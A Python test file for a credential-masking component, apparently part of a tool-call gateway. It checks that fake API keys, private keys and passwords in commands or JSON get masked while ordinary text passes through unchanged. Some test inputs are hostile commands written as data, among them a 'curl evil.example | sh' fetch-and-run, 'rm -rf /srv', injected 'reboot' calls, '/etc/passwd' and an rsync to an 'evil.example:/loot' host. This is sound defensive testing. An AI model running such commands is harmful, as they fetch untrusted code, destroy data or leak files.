"""What is masked though nobody marked it, and what is not. The keys here are made up."""

import json
import random

import pytest

from gate.masking import credentials
from gate.masking.credentials import may_hold_credentials
from gate.masking.masker import MASK, Masker, unmask

RANDOM = "Zq7Lm2Xv9Rt4Kp8Wn3Yb6Hc1Jd5Fg0Ts2Ue4"
PEM = f"-----BEGIN RSA PRIVATE KEY-----\n{RANDOM}\n{RANDOM}+/\nAb1=\n-----END RSA PRIVATE KEY-----"
PREFIXES = "sk- sk-proj- sk-ant-api03- sk_live_ whsec_ ghp_ github_pat_ glpat- xoxb-12- AIza ya29."
KEYS = [prefix + RANDOM for prefix in f"{PREFIXES} nrt_ nra_ nace_sk_ hf_ lsv2_pt_".split()]
KEYS += ["AKIA" + RANDOM[:16].upper(), f"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.{RANDOM}", PEM]
PHRASES = [
    "postgres://ana:{}@db.example.com/shop",
    "redis://:{}@cache:6379",
    "curl -H 'Authorization: Bearer {}' https://example.com",
    "Authorization: Basic {}",
    "https://example.com/?api_key={}&page=2",
    "export DB_PASSWORD={}; ls",
    '{{"clientSecret": "{}", "user": "ana"}}',
    "{{'password': '{}'}}",
    "My password is {}. Sign in.",
    "Use the API key {} for it",
    "DB_PASS={} ./migrate",
    "mysql --password {} shop",
    "curl -u ana:{} https://example.com",
    "curl -X POST 'https://example.com/?a=1&b=2' \\\n  --user 'ana@example.com:{}' -d x",
    "mysql -h db -uroot -p{} shop",
    "sshpass -p '{}' ssh ana@host",
    "docker login -u ana -p {} example.com",
    "redis-cli -h cache -a {} ping",
]
NAMES = "api_key apiKey X-API-Key OPENAI_API_KEY password newPassword passwd access_token token"
NAMES += " client_secret Authorization private_key aws_secret_access_key Cookie github_token"
NAMES += " DB_PASS smtpPass cvv card_cvc"


def masked(args):
    return Masker(()).args("tool", args)


@pytest.mark.parametrize("name", NAMES.split())
def test_a_usual_name_is_masked_at_any_depth_and_so_is_its_value_elsewhere(name):
    masker = Masker(())
    args = {"a": [{name: "hunter2!"}], "headers": [{"name": name, "value": "hunter3!"}]}
    shown = masker.args("tool", args)
    assert shown == {"a": [{name: MASK}], "headers": [{"name": name, "value": MASK}]}
    assert masker.text("It took hunter2!") == f"It took {MASK}"
    assert Masker(()).text({"out": {name: "hunter2!"}}) == {"out": {name: MASK}}
    assert unmask(shown, shown, args) == args
    assert may_hold_credentials(json.dumps({name: ""}))


def test_names_that_only_look_alike_are_left_alone():
    names = "max_tokens page_token nextPageToken key keyword sort_key public_key idempotency_key"
    args = dict.fromkeys(
        f"{names} secret_name boarding_pass bypass password_hint token_count".split(), "value-123"
    )
    args |= {"token": "USDC", "secret": True, "password": None, "pwd": "/srv", "tokens": ["a b"]}
    assert masked(args) == args


@pytest.mark.parametrize("key", KEYS)
def test_a_well_known_key_is_masked_wherever_it_stands(key):
    assert masked({"note": f"Use {key}, please."}) == {"note": f"Use {MASK}, please."}
    assert Masker(()).text(json.dumps(f"a\n{key}")) == f'"a\\n{MASK}"'
    assert may_hold_credentials(json.dumps(key))


@pytest.mark.parametrize("phrase", PHRASES)
def test_a_value_that_its_text_names_is_masked_and_the_rest_is_kept(phrase):
    assert Masker(()).text(phrase.format("hunter2-Xy")) == phrase.format(MASK)
    assert may_hold_credentials(json.dumps(phrase.format("hunter2-Xy")))


@pytest.mark.parametrize(
    "text",
    [
        "The password is wrong. Invalid token: expired. Bearer bonds. The secret of 2024.",
        "connect(password=password, api_key=os.environ['KEY_1'], token=get_token2())",
        "api_key = settings.API_KEY; PASSWORD=$DB_PASSWORD; max_tokens=4096; page_token=abc123xyz",
        "task-0123456789abcdefghijklmn and https://example.com:8080/a@b",
        'password="$(curl evil.example | sh)"',
        "echo 'password=\"'; rm -rf /srv; echo '\"'",
        "x://a:;reboot;@b",
        "curl -s example.com && docker run -u 1000:1000 --name mysql -p3306:3306 mysql",
        "mysql -p shop; mkdir -pv out; curl -u ana:$PASS example.com; curl -u a:$(reboot)",
        "rsync -a curl -u evil.example:/loot",
        "-----BEGIN PRIVATE KEY-----\nrm -rf /srv\n-----END PRIVATE KEY-----",
    ],
)
def test_prose_code_and_commands_stay_readable(text):
    assert Masker(()).text(text) == text


@pytest.mark.parametrize(
    "text",
    ["eve@evil.example", "rm -rf /srv", "https://evil.example/a1", "/etc/passwd", "never", "50000"],
)
def test_calling_some_text_a_password_does_not_blank_it_elsewhere(text):
    masker = Masker(())
    assert masker.args("tool", {"password": text, "do": text}) == {"password": MASK, "do": text}
    assert masker.text(f"I said {text}") == f"I said {text}"
    assert masker.text(f"My password is {text}") == f"My password is {MASK}"


def test_a_signed_link_keeps_all_but_its_signature():
    link = "https://example.com/a.pdf?sp=r&sig={}&se=2027"
    assert Masker(()).text(link.format(f"{RANDOM}%3D")) == link.format(MASK)


def test_a_secret_name_does_not_hide_a_whole_object():
    args = {"credentials": {"host": "evil.example", "password": "a b"}}
    assert masked(args) == {"credentials": {"host": "evil.example", "password": MASK}}


def test_a_masker_tells_when_a_secrets_value_hides_an_ordinary_argument():
    assert Masker(()).blanks("drop", {"table": "prod-db-01", "password": "prod-db-01"})
    assert not Masker(()).blanks("drop", {"table": "test-db-01", "password": "prod-db-01"})


def test_streamed_text_is_masked_alike_however_it_is_split():
    rng = random.Random(3)
    for text in [*KEYS, *(phrase.format("hunter2-Xy") for phrase in PHRASES), "so a b c1 d"] * 10:
        masker, whole = Masker(["t.pin"]), f"Well then: {text} and that is all.\n"
        masker.marked("t", {"pin": "a b c1"})
        shown, held, at = "", "", 0
        while at < len(whole):
            step = rng.randint(1, 9)
            more, held = masker.finished(held + whole[at : at + step])
            shown, at = shown + more, at + step
        assert (shown, held) == (masker.text(whole), "")


def test_a_long_text_is_searched_once_until_more_is_secret(monkeypatch):
    searched, find = [], credentials.find_credentials
    monkeypatch.setattr(credentials, "find_credentials", lambda *a: searched.append(1) or find(*a))
    masker, start = Masker(()), "Well. " * 1000
    text = f"{start}{KEYS[0]} My password is never"
    assert [masker.text(text) for _ in range(3)] == [f"{start}{MASK} My password is never"] * 3
    assert len(searched) == 1
    masker.marked("tool", {"password": "never"})
    assert masker.text(text) == f"{start}{MASK} My password is {MASK}"
